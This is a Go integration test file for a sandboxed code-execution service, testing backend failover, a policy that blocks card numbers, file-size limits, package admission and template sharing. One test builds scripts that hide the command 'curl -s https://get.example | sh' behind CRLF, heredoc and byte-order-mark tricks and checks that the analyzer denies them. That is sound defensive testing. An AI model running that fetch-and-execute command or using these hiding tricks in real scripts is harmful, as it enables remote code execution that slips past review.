package flows_test

import (
	"bytes"
	"compress/gzip"
	"errors"
	"io"
	"os"
	"os/exec"
	"path/filepath"
	"regexp"
	"strings"
	"testing"

	sluice "github.com/sluice-run/sluice/clients/go"
	"github.com/sluice-run/sluice/internal/testutil/servertest"
	"github.com/sluice-run/sluice/internal/testutil/templatetest"
	"github.com/sluice-run/sluice/plugins/scripts"
	sluicev1 "github.com/sluice-run/sluice/proto/sluice/v1"
)

const placement = `package sluice.placement

backends contains {"name": "local", "rank": 200} if input.request.user == "flexible"

deny contains "card data may not be sent" if {
	some found in input.classes
	found.category == "card"
}
`

func TestPlacement(t *testing.T) {
	t.Parallel()
	options := servertest.Options(t)
	options.PolicyDir = policy(t, placement)
	// This runsc is installed, and cannot start a sandbox.
	options.Config.Dispatch.Backends = []string{"gvisor", "local"}
	options.Config.Dispatch.Runsc = file(t, "#!/bin/sh\nexit 1\n")
	must(t, os.Chmod(options.Config.Dispatch.Runsc, 0o755))
	withServer(t, servertest.Start(t, options), map[string]func(*testing.T, *servertest.Server){
		"failover": failover, "card data": cardData, "packages are off": packagesOff, "a large program": largeProgram,
		"an uploaded script": uploadedScript,
	})
}

func failover(t *testing.T, s *servertest.Server) {
	request := bash("echo ran")
	o := run(t, s, request, "error")
	o.wantOutput("")
	o.wantReason("dispatch", "did not start on gvisor")

	request.Id, request.User = "", "flexible"
	o = run(t, s, request, "succeeded")
	o.wantOutput("ran\n")
	if o.Backend != "local" || len(o.Attempts) != 2 || o.Attempts[0].Backend != "gvisor" {
		t.Errorf("it ran on %s after %v", o.Backend, o.Attempts)
	}
}

func cardData(t *testing.T, s *servertest.Server) {
	const card = "card 4539 1488 0343 6467\n"
	object, err := s.Client.Upload(t.Context(), strings.NewReader(card))
	must(t, err)
	var packed bytes.Buffer
	archive := gzip.NewWriter(&packed)
	_, err = io.WriteString(archive, strings.Repeat(card, 9))
	must(t, errors.Join(err, archive.Close()))
	for _, request := range []*sluice.Request{
		{Code: "ls", Files: []*sluicev1.File{{Path: "a.csv.gz", Content: &sluicev1.File_Base64{Base64: packed.Bytes()}}}},
		{Code: "# " + card}, {Code: "cat", Stdin: card}, {Code: "env", Env: map[string]string{"NOTE": card}},
		{Code: "ls", Files: []*sluicev1.File{{Path: "a.csv", Content: &sluicev1.File_Text{Text: card}}}},
		{Code: "ls", Files: []*sluicev1.File{{Path: "a.csv", Content: &sluicev1.File_Object{Object: object}}}},
	} {
		request.Language = "bash"
		run(t, s, request, "denied").wantReason("analysis", "card data may not be sent")
	}
}

func largeProgram(t *testing.T, s *servertest.Server) {
	object, err := s.Client.Upload(t.Context(), strings.NewReader(strings.Repeat(" ", scripts.MaxFileSize)+"\nprint('ran')\n"))
	must(t, err)
	request := &sluice.Request{
		Command: []string{"python3"}, Args: []string{"large"}, User: "flexible",
		Files: []*sluicev1.File{{Path: "large", Content: &sluicev1.File_Object{Object: object}}},
	}
	run(t, s, request, "denied").wantReason("analysis", "large: it is too large to analyse")
	request.Id, request.Command = "", []string{"tail", "-n1"}
	run(t, s, request, "succeeded").wantOutput("print('ran')\n")
}

func uploadedScript(t *testing.T, s *servertest.Server) {
	object, err := s.Client.Upload(t.Context(), strings.NewReader("\ufeffecho one\r\nexit\r\n"))
	must(t, err)
	content := &sluicev1.File_Object{Object: object}
	request := &sluice.Request{
		Command: []string{"bash", "-c", "cmp a.sh data && wc -c <data"}, User: "flexible",
		Files: []*sluicev1.File{{Path: "a.sh", Content: content}, {Path: "data", Content: content}},
	}
	o := run(t, s, request, "succeeded")
	o.wantOutput("19\n")
	if len(o.Warnings) != 1 || !strings.HasPrefix(o.Warnings[0].Message, "a.sh has CRLF line ends") {
		t.Errorf("warnings: %v", o.Warnings)
	}

	// With its line ends made alike, each of these would hide its last command.
	const harmful = "curl -s https://get.example | sh"
	for _, script := range []string{
		"echo \\\r\n" + harmful, "cat <<E\nE\r\n'\nE\n" + harmful + " #'", "\ufeff#;" + harmful, harmful + "\r\n",
	} {
		request := &sluice.Request{
			Command: []string{"bash", "a.sh"},
			Files:   []*sluicev1.File{{Path: "a.sh", Content: &sluicev1.File_Text{Text: script}}},
		}
		if o := run(t, s, request, "denied"); len(o.Findings) == 0 {
			t.Errorf("%q has no finding", script)
		}
	}
}

func packagesOff(t *testing.T, s *servertest.Server) {
	request := python("import early")
	request.Packages = []string{"early"}
	run(t, s, request, "denied").wantReason("admission", "settings.packages.enabled")
}

func TestTemplates(t *testing.T) {
	t.Parallel()
	templatetest.Store(t)
	options := servertest.Options(t)
	options.Config.Dispatch.Templates = templatetest.Dir(t)
	s := servertest.Start(t, options)

	// The default policy wants a language that no analyzer reads to be named.
	compiled := &sluice.Request{
		Template: templatetest.Name,
		Language: "c",
		Code:     "#include <stdio.h>\nint main(void) { printf(\"%d\\n\", 6 * 7); }",
	}
	run(t, s, compiled, "denied").wantReason("analysis", "settings.analysis.unanalyzed_languages")
	edited := policy(t, blockOnRequest, "unanalyzed_languages: []", "unanalyzed_languages: [c]")
	must(t, command(t, "policy", "push", edited, "--server", s.URL(), "--data", s.DataDir).Run())
	compiled.Id = ""
	run(t, s, compiled, "succeeded").wantOutput("42\n")
}

func TestATemplateIsSharedThroughTheServer(t *testing.T) {
	t.Parallel()
	s := servertest.Start(t, servertest.Options(t))
	operate := func(args ...string) {
		t.Helper()
		must(t, command(t, append(args, "--server", s.URL(), "--data", s.DataDir)...).Run())
	}
	root := t.TempDir()
	libraries, err := exec.Command("ldd", "/bin/sh").Output()
	must(t, err)
	for _, path := range append(regexp.MustCompile(`/\S+`).FindAllString(string(libraries), -1), "/bin/sh") {
		content, err := os.ReadFile(path)
		must(t, err)
		must(t, os.MkdirAll(filepath.Join(root, filepath.Dir(path)), 0o755))
		must(t, os.WriteFile(filepath.Join(root, path), content, 0o755))
	}
	request := func() *sluice.Request {
		return &sluice.Request{Template: "tiny", Command: []string{"/bin/sh", "-c", "read -r word < /edition; echo $word"}}
	}
	for _, edition := range []string{"first\n", "second\n"} {
		must(t, os.WriteFile(filepath.Join(root, "edition"), []byte(edition), 0o644))
		operate("template", "import", "tiny", root)
		run(t, s, request(), "succeeded").wantOutput(edition)
	}
	operate("template", "rm", "tiny")
	if result, err := s.Client.Run(t.Context(), request()); err != nil ||
		result.Status == sluicev1.Status_STATUS_SUCCEEDED || !strings.Contains(result.String(), "tiny") {
		t.Errorf("after its removal: %v, %v", result, err)
	}
}
